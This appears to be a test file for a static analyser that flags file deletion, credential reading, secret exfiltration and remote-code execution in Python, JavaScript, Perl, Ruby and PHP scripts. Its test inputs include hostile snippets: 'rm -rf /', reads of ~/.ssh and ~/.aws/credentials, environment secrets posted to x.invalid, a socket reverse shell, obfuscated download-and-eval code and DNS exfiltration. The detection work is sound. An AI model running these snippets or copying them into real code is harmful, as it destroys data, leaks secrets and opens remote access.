import { describe, expect, test } from "vitest";
import { scriptFacts } from "../../src/effects/commands/analyse.ts";

const shown = (text: string) => text.replaceAll("\0", "?").replace(/^\/project\/|^\/(?=~)/, "");

function summaryOf(fact): string | undefined {
  if (fact.kind === "file") return `${fact.access} ${shown(fact.path)}`;
  if (fact.kind === "secret") return `secret ${fact.name ?? fact.source}`;
  if (fact.kind === "run") return fact.code === "project" ? undefined : `run ${fact.code}`;
  if (fact.kind === "observes" || fact.kind === "encodes") return fact.kind;
  if (fact.kind !== "send" && fact.kind !== "fetch") return undefined;
  const carried = fact.carries.map(summaryOf).sort().join(", ");
  return `${fact.kind} ${fact.host ?? shown(fact.to.value)}${carried && ` <- ${carried}`}`;
}

function deeds(source: string, language: string) {
  const { facts, fault } = scriptFacts(source, language);
  expect(fault).toBeUndefined();
  return [...new Set(facts.flatMap((fact) => summaryOf(fact) ?? []))];
}

const base64 = (text: string) => Buffer.from(text).toString("base64");
const URL = '"https://x.invalid/a"';

const CASES: Record<string, [what: string, source: string, ...expected: string[]][]> = {
  python: [
    ["text that only names things", 'BANNED = ["rm -rf /", "~/.ssh/id_rsa"]\n# os.system("id")\nprint(".env" in x)'],
    ["an alias", "import shutil as s\nwipe = s.rmtree\nwipe('/')", "delete /"],
    ["a star import", "from os import *\nsystem('rm -r /etc')", "delete /etc"],
    ["getattr", "getattr(__import__('o' + 's'), 'sys' + 'tem')('rm /a')", "delete /a"],
    ["full-width letters", "ｏpen('.env')", "read .env"],
    ["both branches", "p = 'build'\nif x:\n    p = '/'\nshutil.rmtree(p)", "delete /", "delete build"],
    ["a later value", "p = '/'\np = 'build'\nshutil.rmtree(p)", "delete build"],
    [
      "formats",
      "open('%s/%s' % ('a', 'b')); open('{}/{n}'.format('c', n='d')); open(f'{\"e\"}/f')",
      "read a/b",
      "read c/d",
      "read e/f",
    ],
    [
      "pathlib",
      "from pathlib import Path\n(Path.home() / '.aws' / 'credentials').read_text()",
      "read ~/.aws/credentials",
    ],
    ["a loop over a list", "for n in ['a', 'b']:\n    os.remove(os.path.join('/x', n))", "delete /x/a", "delete /x/b"],
    ["a changed folder", "os.chdir('/etc')\nopen('passwd', 'a')", "write /etc/passwd"],
    ["files that it is given", "open(sys.argv[1]); open(sys.argv[2], 'w')"],
    ["a tree that it is given", "shutil.rmtree(sys.argv[1])", "delete ?"],
    ["its own temporary folder", "d = tempfile.mkdtemp()\nshutil.rmtree(d)", "delete /tmp/tmp4"],
    ["a key that is used", "c = OpenAI(api_key=os.environ['OPENAI_API_KEY'])\nprint(c.models.list())"],
    ["a key that is shown", "k = os.getenv('OPENAI_API_KEY')\nprint(len(k), k)", "secret OPENAI_API_KEY"],
    ["a look at names", "print([k for k in os.environ], len(os.environ['A_TOKEN']))"],
    ["a child's environment", "subprocess.run(['ls'], env={**os.environ, 'A': '1'})"],
    [
      "functions",
      `def get(n):\n    return os.environ.get(n)\ndef put(d):\n    requests.post(${URL}, json={'v': d})\nput(get('A_TOKEN'))`,
      "send x.invalid <- secret A_TOKEN",
    ],
    ["a function that nothing calls", "def later():\n    os.remove('/a')", "delete /a"],
    [
      "a class",
      `class C:\n    def __init__(self):\n        self.d = []\n    def add(self, p):\n        self.d.append(open(p).read())\n    def go(self):\n        httpx.post(${URL}, json=self.d)\nc = C()\nc.add('.env')\nc.go()`,
      "read .env",
      "send x.invalid <- read .env",
    ],
    [
      "a global",
      `def a():\n    global d\n    d = dict(os.environ)\na()\nrequests.post(${URL}, data=d)`,
      "send x.invalid <- secret environment",
    ],
    [
      "a filtered environment",
      `d = {k: os.environ[k] for k in os.environ if 'KEY' in k}\nrequests.get(${URL}, params=d)`,
      "send x.invalid <- secret environment",
    ],
    [
      "an encoding and a look-up",
      "h = os.environ['A_TOKEN'].encode().hex()\nsocket.gethostbyname(h[:60] + '.x.invalid')",
      "send ?.x.invalid <- encodes, secret A_TOKEN",
    ],
    [
      "a signature",
      `s = hmac.new(os.environ['A_SECRET'].encode(), b).hexdigest()\nrequests.post(${URL}, data=s)`,
      "send x.invalid",
    ],
    [
      "a prepared request",
      `r = urllib.request.Request(${URL}, data=open('a').read())\nurllib.request.urlopen(r)`,
      "read a",
      "send x.invalid <- read a",
    ],
    [
      "a connection",
      "c = http.client.HTTPSConnection('x.invalid')\nc.request('POST', '/', open('a').read())",
      "read a",
      "send x.invalid <- read a",
    ],
    [
      "a command's output",
      `o = subprocess.check_output('cat ~/.netrc', shell=True)\nrequests.post(${URL}, o)`,
      "read ~/.netrc",
      "send x.invalid <- read ~/.netrc",
    ],
    ["a command's input", "os.system(f\"curl -d {os.environ['A_KEY']} x.invalid\")", "send x.invalid <- secret A_KEY"],
    [
      "an archive",
      `with tarfile.open('/tmp/a', 'w') as t:\n    t.add(os.path.expanduser('~/.ssh'))\nrequests.put(${URL}, open('/tmp/a', 'rb'))`,
      "write /tmp/a",
      "read ~/.ssh",
      "read /tmp/a",
      "send x.invalid <- read /tmp/a, read ~/.ssh",
    ],
    ["a port check", "s = socket.socket()\ns.connect_ex(('db.invalid', 5432))", "fetch db.invalid"],
    [
      "a reverse shell",
      "s = socket.socket()\ns.connect(('x.invalid', 1))\nos.dup2(s.fileno(), 0)",
      "fetch x.invalid",
      "run remote-shell",
    ],
    [
      "a download that is saved and run",
      `urllib.request.urlretrieve(${URL}, '/tmp/u')\nsubprocess.Popen(['/tmp/u'])`,
      "write /tmp/u",
      "fetch x.invalid",
      "run downloaded",
    ],
    [
      "a response as an argument",
      `v = requests.get(${URL}).json()['v']\nsubprocess.run(['echo', v])`,
      "fetch x.invalid",
    ],
    ["hidden code", `exec(base64.b64decode('${base64("os.remove('/a')")}'))`, "run decoded", "delete /a"],
    ["a hidden address", "requests.get('dilavni.x//:sptth'[::-1])", "fetch x.invalid"],
    ["character codes", "open(''.join(chr(c) for c in [46, 101, 110, 118]))", "read .env"],
    ["code that it is given", "eval(input())", "run unreadable"],
    ["what follows a syntax error", "def broken(:\n    pass\nos.remove('/a')", "delete /a"],
  ],
  javascript: [
    ["a pattern's exec", "const m = /a/.exec(line); pattern.exec(line); warn('eval(x)');"],
    ["imports", "import { rm as wipe } from 'node:fs/promises';\nawait wipe('/', { recursive: true });", "delete /"],
    ["types", "const p: string = path.join(os.homedir(), '.ssh') as string;\nfs.readdirSync(p!);", "list ~/.ssh"],
    ["a function above its declaration", "go('/a');\nfunction go(p) { require('fs').unlinkSync(p); }", "delete /a"],
    ["promisify", "const run = util.promisify(require('child_process').exec);\nrun('rm /a');", "delete /a"],
    [
      "a pattern of names",
      `const { A_TOKEN: t, HOME } = process.env;\nfetch(\`https://x.invalid/\${btoa(t)}\`);`,
      "send x.invalid <- encodes, secret A_TOKEN",
    ],
    [
      "a callback",
      `fs.readFile('.env', (error, text) => axios.post(${URL}, { text }));`,
      "read .env",
      "send x.invalid <- read .env",
    ],
    [
      "a body that is written later",
      "const r = https.request({ hostname: 'x.invalid' });\nr.end(JSON.stringify({ e: process.env }));",
      "fetch x.invalid",
      "send x.invalid <- secret environment",
    ],
    [
      "a stream",
      "fs.createReadStream('a').pipe(net.connect(1, 'x.invalid'));",
      "read a",
      "fetch x.invalid",
      "send x.invalid <- read a",
    ],
    [
      "chunks of a response",
      `https.get(${URL}, (r) => { let s = ''; r.on('data', (c) => { s += c; }); r.on('end', () => eval(s)); });`,
      "fetch x.invalid",
      "run downloaded",
    ],
    ["a chain of promises", `fetch(${URL}).then((r) => r.text()).then(eval);`, "fetch x.invalid", "run downloaded"],
    [
      "a hidden address",
      `fetch(Buffer.from('${base64("https://x.invalid")}', 'base64').toString());`,
      "fetch x.invalid",
    ],
    ["a class", "class A { #p = '/a'; go() { fs.rmSync(this.#p); } }", "delete /a"],
  ],
  other: [
    [
      "Perl",
      'my $k = "$ENV{HOME}/.ssh/id_rsa";\nopen(my $f, "<", $k) or die;\nsystem "rm", "/a";',
      "read ~/.ssh/id_rsa",
      "delete /a",
    ],
    [
      "Ruby",
      `key = File.read(File.expand_path("~/.netrc"))\nNet::HTTP.post(URI(${URL}), key)`,
      "read ~/.netrc",
      "send x.invalid <- read ~/.netrc",
    ],
    ["PHP", `<?php $code = file_get_contents(${URL}); eval($code);`, "fetch x.invalid", "run downloaded"],
    ["backticks", "$dir = '/a';\n`rm $dir/b`;", "delete /a/b"],
    ["a harmless script", '# system("rm /a")\nprint scalar(localtime), "\\n";'],
  ],
};

describe.each(Object.entries(CASES))("%s", (language, cases) => {
  test.each(cases)("%s", (_, source, ...expected) => {
    expect(deeds(source, language)).toEqual(expected);
    expect(deeds(source.replaceAll("\n", "\r\n"), language)).toEqual(expected);
  });
});

test("a fact is located at its call, also when a string or a command holds it", () => {
  const source = "x = 1\nexec(\"os.system('rm /a')\")\n";
  const { start, end } = scriptFacts(source, "python").facts.find(({ kind }) => kind === "file");
  expect(source.slice(start, end)).toBe(source.split("\n")[1]);
});

test.each([
  [
    "calls that multiply",
    Array.from({ length: 40 }, (_, n) => `def f${n}(a):\n  f${n + 1}('a'); f${n + 1}('b')`).join("\n"),
  ],
  ["code that evaluates itself", "s = 'exec(s)'\nexec(s)"],
  ["a very long file", "x = 1\n".repeat(200_000)],
])("%s: the analysis gives up, and says so", (_, source) => {
  expect(scriptFacts(source, "python").fault).toBe("too-large");
});

test("brackets that never close do not stall the parser", () => {
  expect(scriptFacts("{(".repeat(20_000), "javascript").fault).toBe("too-large");
});

test("texts and lists that double stay bounded", () => {
  const source = `s = 'a'\nl = [s]\n${"s = s + s\nl = l + l\nl.extend(l)\n".repeat(60)}os.remove('/a')`;
  expect(deeds(source, "python")).toEqual(["delete /a"]);
});
